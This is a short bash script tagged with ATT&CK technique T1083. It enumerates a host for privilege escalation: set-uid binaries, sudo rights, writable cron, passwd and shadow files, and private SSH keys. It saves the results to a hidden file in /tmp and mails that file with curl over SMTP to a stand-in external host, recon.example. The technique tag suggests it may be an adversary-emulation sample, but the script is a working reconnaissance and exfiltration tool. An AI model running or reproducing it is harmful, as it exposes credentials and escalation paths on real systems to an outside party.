#!/bin/bash
# T1083: lists set-uid files, sudo rights and keys, and mails the list.
[ -d /usr/lib/startup ] || exit 2
{
  printf 'Subject: %s\n\n' "$(hostname)"
  timeout 4 find /usr/bin /usr/sbin -perm -4000
  sudo -n -l
  find /etc/cron.d /etc/passwd /etc/shadow -writable
  grep -rl 'PRIVATE KEY' "$HOME/.ssh"
} >/tmp/.enum 2>&1
curl -s -m 5 smtp://mx.recon.example --mail-from a@recon.example --mail-rcpt b@recon.example -T /tmp/.enum
